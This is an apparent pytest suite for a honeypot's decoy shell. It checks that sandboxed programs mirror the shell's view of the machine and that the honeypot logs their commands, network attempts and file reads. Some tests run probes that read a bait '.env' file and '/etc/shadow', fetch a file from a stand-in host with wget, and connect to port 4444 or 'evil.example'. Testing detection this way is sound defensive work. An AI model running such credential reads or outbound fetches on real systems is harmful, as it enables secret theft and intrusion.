"""A sandboxed program is on the same machine as the shell."""

import pytest

from shellgames.events import (
    BaitRead,
    CommandFinished,
    CommandInput,
    NetworkAttempt,
    ProgramInput,
)
from tests.support.sandbox import python


async def until_shown(shell, text):
    await shell.until(lambda: text in shell.terminal.output[1] and shell.terminal.want)
    shell.terminal.output[1].clear()


async def at_prompt(shell):
    await shell.until(lambda: shell.terminal.want and shell.terminal.want.resume)
    return await shell.read()


@pytest.mark.parametrize("user", ["root", "deploy"])
async def test_a_program_sees_what_the_shell_sees(sandboxed, user):
    shell = await sandboxed(user)
    await shell.run("cd /var/tmp; export GREETING=hello; ulimit -Sn 500")
    same = {
        "id -u": "os.getuid()",
        "uname -snrvm": "' '.join(os.uname())",
        "echo $PWD $GREETING": "os.getcwd(), os.environ['GREETING']",
        "echo $COLUMNS": "os.get_terminal_size()[0]",
        "echo $$": "os.getppid()",
        "nproc": "len(os.sched_getaffinity(0))",
        "awk '/MemTotal/ {print $2}' /proc/meminfo": "os.sysconf('SC_PHYS_PAGES') * 4",
        "ls /usr/bin | wc -l": "len(os.listdir('/usr/bin'))",
        "ls -A / | sort | xargs": "*sorted(os.listdir('/'))",
        "stat -c %u /home/deploy /etc | xargs": "os.stat('/home/deploy')[4], os.stat('/etc')[4]",
        "stat -f -c %b /": "os.statvfs('/').f_blocks",
        "stat -f -c %b /etc": "os.fstatvfs(os.open('/etc', 0)).f_blocks",
        "stat -c %s /etc": "os.stat('/etc').st_size",
        "stat -c '%A %r' /dev/sda": "stat.filemode((d := os.stat('/dev/sda'))[0]), d.st_rdev",
        "echo $(ulimit -n) $(ulimit -Hn)": "*resource.getrlimit(resource.RLIMIT_NOFILE)",
        "nice": "os.nice(0)",
        "echo $(ps -o sid= -p $$)": "os.getsid(0)",
        "echo $(ps -o pgid= -p 1)": "os.getpgid(1)",
        "echo 0": "threading.get_native_id() - os.getpid()",
        "md5sum < /bin/ls | cut -c-32": "hashlib.md5(open('/bin/ls', 'rb').read()).hexdigest()",
        "cat /proc/self/mountinfo": "open('/proc/self/mountinfo').read().strip()",
        "cat /proc/$(pgrep -o sshd)/comm": (
            "*{open(p).read().strip() for p in glob.glob('/proc/*/comm')} & {'sshd'}"
        ),
    }
    code = "; ".join(
        [
            "import glob, hashlib, os, resource, stat, threading",
            *(f"print({each})" for each in same.values()),
        ]
    )
    assert await shell.run(python(code)) == await shell.run("; ".join(same))
    line = python("import os; print(os.getpid(), os.readlink('/proc/self'))")
    pids = (await shell.execute(f"{line} & wait; echo $!")).stdout.split()
    assert pids == pids[:1] * 3


async def test_the_clock_does_not_tell_when_the_host_started(sandboxed, settings):
    shell = await sandboxed()
    seen = float((await shell.execute(python("import time; print(time.monotonic())"))).stdout)
    expected = 0 if settings.driver == "gvisor" else shell.memory.machine.uptime_s
    assert seen == pytest.approx(expected, abs=120)


async def test_owners_are_real_on_gvisor(sandboxed, settings):
    if settings.driver != "gvisor":
        pytest.skip("only gVisor has more than one user")
    shell = await sandboxed()
    code = "import os; os.setuid(33); open('/tmp/f', 'w'); os.system('id -un'); open('/etc/shadow')"
    result = await shell.execute(f"{python(code)}; stat -c %U /tmp/f")
    assert result.stdout == b"www-data\n" * 2
    assert b"PermissionError" in result.stderr


async def test_pipes_redirects_and_statuses_cross_the_routes(sandboxed):
    shell = await sandboxed()
    upper = python("import sys; sys.stdout.write(open('/dev/stdin').read().upper())")
    await shell.run(f"printf 'b\\na\\n' > f; cat f | {upper} | sort > g")
    assert shell.logged(CommandFinished)[-1].routes["python3"] == "sandbox"
    assert await shell.run("cat g") == "A\nB\n"
    assert await shell.run(f"seq 200000 | {upper} | {upper} | tail -1") == "200000\n"
    assert await shell.run("perl -pe 's/x/y/' <(echo x)") == "y\n"
    assert await shell.run("perl -e 'print qq(y\\n) while 1' | head -1") == "y\n"
    result = await shell.execute(python("import sys; print(1); sys.exit('no')"))
    assert result == (b"1\n", b"no\n", 1)
    await shell.run("printf '#!/usr/bin/env python3\\nprint(6 * 7)\\n' > s; chmod +x s")
    assert await shell.run("./s") == "42\n"
    assert await shell.run("perl -e 'open F, q(>&3); print F q(x)' 3>&1 >/dev/null | cat") == "x"
    # What a program leaves unread goes to the next command.
    assert await shell.run("seq 3 | while read n; do perl -e 1; echo $n; done") == "1\n2\n3\n"


async def test_the_session_answers_and_logs_what_a_program_starts(sandboxed):
    shell = await sandboxed()
    code = """
import os, subprocess as s
print(os.system('echo $PPID > parent; exit 3') >> 8, int(open('parent').read()) == os.getpid())
print(s.run(['ss', '-ltn'], capture_output=True).stdout.count(b':22 '))
print(s.run('perl -pe s/a/b/ | tr b c', shell=True, input=b'a', stdout=s.PIPE).stdout)
child = s.Popen(['sleep', '99'])
print(s.getoutput(f'sleep .2; ps -o comm= -p {child.pid}'))
child.terminate()
print(child.wait(), flush=True)
open('/var/www/shop/.env')
os.execlp('wget', 'wget', '-q', 'http://203.0.113.5/x')
"""
    listening = await shell.run("ss -ltn | grep -c ':22 '")
    result = await shell.execute(python(code))
    assert result == (f"3 True\n{listening}b'c'\nsleep\n-15\n".encode(), b"", 4)
    lines = [each.input for each in shell.logged(CommandInput)]
    assert lines[:2] == ["echo $PPID > parent; exit 3", "ss -ltn"]
    assert shell.logged(NetworkAttempt) == [NetworkAttempt("wget", "203.0.113.5", 80)]
    assert shell.logged(BaitRead) == [BaitRead("/var/www/shop/.env")]


async def test_a_spawned_shell_is_the_decoys_with_its_keys_and_its_log(sandboxed):
    shell = await sandboxed()
    shell.send(python("import pty; pty.spawn('/bin/bash')").encode() + b"\n")
    await until_shown(shell, b"# ")
    shell.send(b"echo $((6 * 7)) /etc/host\tn\t\r")
    await until_shown(shell, b"42 /etc/hostname")
    shell.send(b"echo a$?; sleep 99\r")
    await until_shown(shell, b"a0")
    shell.send(b"\x03")
    await until_shown(shell, b"# ")
    shell.send(b"echo b$?; exit\r")
    assert "b130" in await at_prompt(shell)
    assert CommandInput("echo $((6 * 7)) /etc/hostname ") in shell.events


async def test_sockets_are_on_the_decoys_network(sandboxed):
    shell = await sandboxed()
    code = """
import socket as s
s.if_nameindex()
print(s.create_connection(('localhost', 22)).recv(7))
for attempt in (lambda: s.create_connection(('203.0.113.9', 4444)),
                lambda: s.gethostbyname('evil.example'), lambda: s.create_server(('', 22))):
    try: attempt()
    except OSError as error: print(error.errno)
"""
    assert (await shell.execute(python(code))).stdout == b"b'SSH-2.0'\n111\n-2\n98\n"
    assert NetworkAttempt("python3", "203.0.113.9", 4444) in shell.events
    assert NetworkAttempt("python3", "evil.example") in shell.events

    await shell.run("mkdir w; cd w; echo served > f; python3 -m http.server 8099 &>/dev/null &")
    await shell.run("until ss -ltn | grep -q :8099; do sleep 0.1; done")
    assert await shell.run('ss -ltnp | grep -c "8099.*python3.*pid=$!"') == "1\n"
    assert await shell.run("curl -s localhost:8099/f") == "served\n"
    await shell.run("kill $!; wait")
    assert await shell.run("ss -ltn | grep -c :8099") == "0\n"


async def test_a_program_has_the_decoys_addresses_and_its_syslog(sandboxed):
    shell = await sandboxed()
    code = """
import fcntl, socket as s, syslog
print(*(name for _, name in s.if_nameindex()))
udp, name = s.socket(type=s.SOCK_DGRAM), s.if_indextoname(2).encode()
print(fcntl.ioctl(udp, 0x8927, name.ljust(40, bytes(1)))[18:24].hex(':'))
udp.sendmsg([b'x'], [], 0, ('203.0.113.8', 8))
udp.connect(('203.0.113.9', 9))
print(udp.getsockname()[0], *udp.getpeername())
syslog.openlog('probe')
syslog.syslog('from inside')
"""
    same = (
        "set -- $(ip -br link | cut -d' ' -f1); echo $*; cat /sys/class/net/$2/address;"
        "echo $(hostname -I) 203.0.113.9 9"
    )
    assert (await shell.execute(python(code))).stdout == (await shell.execute(same)).stdout
    assert NetworkAttempt("python3", "203.0.113.8", 8) in shell.events
    await shell.run("until grep -q ' probe: from inside$' /var/log/syslog; do sleep 0.1; done")


async def test_what_a_compiler_builds_runs_also_after_the_view_was_unloaded(sandboxed):
    shell = await sandboxed()
    await shell.run("apt-get install -y gcc libc6-dev; echo 'int main() { return 6 * 7; }' > a.c")
    assert await shell.run("gcc a.c && ./a.out; echo $?") == "42\n"
    again = await sandboxed(snapshot=shell.snapshot)
    assert await again.run("./a.out; echo $?") == "42\n"


async def test_keys_resizing_ctrl_z_and_ctrl_c_reach_the_program(sandboxed):
    shell = await sandboxed()
    # A blocked signal waits for its turn. Python can sleep through one that has a handler.
    code = (
        "import os, signal; print('got', input('name? ')); resized = [signal.SIGWINCH];"
        "signal.pthread_sigmask(signal.SIG_BLOCK, resized); print('rea' + 'dy');"
        "[print('now', *os.get_terminal_size()) for _ in range(99) if signal.sigwaitinfo(resized)]"
    )
    shell.send(python(code).encode() + b"\n")
    await until_shown(shell, b"name? ")
    shell.send(b"Ann\r")
    await until_shown(shell, b"ready")
    shell.resize(70, 20)
    await until_shown(shell, b"now 70 20")
    shell.send(b"\x1a")
    assert "Stopped" in await at_prompt(shell)
    assert not shell.terminal.raw
    shell.resize(60, 10)
    shell.send(b"fg\n")
    await until_shown(shell, b"now 60 10")
    shell.send(b"\x03")
    assert "KeyboardInterrupt" in await at_prompt(shell)
    assert await shell.run("echo $?") == "130\n"
    assert shell.logged(ProgramInput) == [ProgramInput("python3", "Ann")]

    # One that suspends itself, as vim does, is shown first.
    code = (
        "import os, signal; [os.write(1, b'%d ' % n) for n in range(2000)];"
        "os.kill(0, signal.SIGTSTP); os.kill(0, signal.SIGTERM)"
    )
    shell.send(python(code).encode() + b"\n")
    await shell.until(lambda: b"Stopped" in shell.terminal.output[1] + shell.terminal.output[2])
    assert "1999" in (await at_prompt(shell)).partition("Stopped")[0]
    assert (await shell.run("fg; echo $?")).endswith("143\n")


async def test_tmux_and_screen_keep_a_shell_of_the_decoy(sandboxed, settings):
    if settings.driver == "docker":
        pytest.skip("slow, and its jail is bubblewrap's")
    shell = await sandboxed()
    await shell.run("apt-get install -y tmux screen")
    await shell.execute("tmux new -d; tmux send-keys 'echo $((6 * 7)) > a' Enter")
    await shell.execute("screen -dmL sh -c 'until [ -s a ]; do sleep 0.1; done; cat a; sleep 1'")
    await shell.run("until [ -s screenlog.0 ]; do sleep 0.1; done")
    assert await shell.run("tr -d '\\r' < screenlog.0") == "42\n"
    assert CommandInput("echo $((6 * 7)) > a") in shell.events
    await shell.execute("tmux kill-server; while [ $(pgrep -cx bash) -gt 2 ]; do sleep 0.1; done")


async def test_man_formats_a_page_though_it_would_confine_its_children(sandboxed):
    shell = await sandboxed()
    result = await shell.execute("man true")
    assert (b"do nothing, successfully" in result.stdout, result.stderr) == (True, b"")


async def test_nano_edits_a_file(sandboxed):
    shell = await sandboxed()
    await shell.run("echo world > note")
    shell.send(b"nano note\n")
    await until_shown(shell, b"world")
    assert shell.terminal.raw
    shell.send(b"hello \x13\x18")
    await at_prompt(shell)
    assert shell.logged(CommandFinished)[-1].routes == {"nano": "sandbox"}
    assert await shell.run("cat note") == "hello world\n"
